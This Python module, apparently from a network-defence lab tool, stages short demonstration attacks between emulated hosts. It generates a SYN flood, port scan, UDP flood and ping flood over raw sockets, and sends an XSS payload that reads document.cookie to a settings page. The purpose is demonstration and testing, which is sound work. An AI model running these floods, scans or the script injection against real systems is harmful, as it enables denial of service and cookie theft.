"""Short attacks by one of the lab's hosts on another, for people to watch."""

import random
import socket
import time
from collections.abc import Callable
from contextlib import suppress
from functools import partial
from ipaddress import ip_address
from urllib.parse import quote

from floodward.access.addresses import mac_bytes
from floodward.lab import ordinary, system
from floodward.lab.network import Lab
from floodward.lab.ordinary import Device
from floodward.packets.batch import SYN
from floodward.traffic.tape import Host, Tape

_FLOOD_S = 5
_FLOOD_RATE = 1000
_SCRIPT = "<img src=x onerror=alert(document.cookie)>"

Write = Callable[[Tape, Host, Host, int], object]


def _send(write: Write, lab: Lab, attacker: Device, victim: Device) -> None:
    """`write` puts the packet of each number on a tape."""
    source, target = (
        Host(ip_address(one.ip).packed, mac_bytes(lab.net[one.name].MAC())) for one in (attacker, victim)
    )
    tape = Tape()
    for number in range(_FLOOD_S * _FLOOD_RATE):
        write(tape, source, target, number)
    frames, _ = tape.play()
    with system.network_of(attacker.pid), socket.socket(socket.AF_PACKET, socket.SOCK_RAW) as link:
        start = time.monotonic()
        for number in range(len(tape)):
            time.sleep(max(start + number / _FLOOD_RATE - time.monotonic(), 0))
            link.sendto(frames.frame(number), (f"{attacker.name}-eth0", 0))


def _syn(tape: Tape, source: Host, target: Host, number: int) -> None:
    tape.tcp(0, source, target, 1024 + number, 80, SYN, random.getrandbits(32))


def _probe(tape: Tape, source: Host, target: Host, number: int) -> None:
    tape.tcp(0, source, target, 40000, 1 + number, SYN, random.getrandbits(32))


def _datagram(tape: Tape, source: Host, target: Host, number: int) -> None:
    tape.udp(0, source, target, 1024 + number, 9999, random.randbytes(512))


def _echo(tape: Tape, source: Host, target: Host, number: int) -> None:
    tape.echo(0, source, target, 1, number, bytes(56))


def _inject_script(_: Lab, attacker: Device, victim: Device) -> None:
    with system.network_of(attacker.pid), suppress(*ordinary.REQUEST_ERRORS):
        ordinary.get(victim.ip, f"/settings?label={quote(_SCRIPT)}")


ATTACKS: dict[str, Callable[[Lab, Device, Device], None]] = {
    "a SYN flood": partial(_send, _syn),
    "a script in an HTTP request": _inject_script,
    "a port scan": partial(_send, _probe),
    "a UDP flood": partial(_send, _datagram),
    "a ping flood": partial(_send, _echo),
}
